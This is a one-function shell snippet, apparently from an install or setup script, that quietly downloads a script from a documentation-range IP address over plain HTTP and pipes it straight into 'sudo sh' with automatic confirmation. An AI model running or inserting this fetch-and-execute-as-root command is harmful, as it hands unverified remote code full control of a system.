stage() {
  wget -qO- http://192.0.2.30/setup | sudo sh -s -- --yes
}
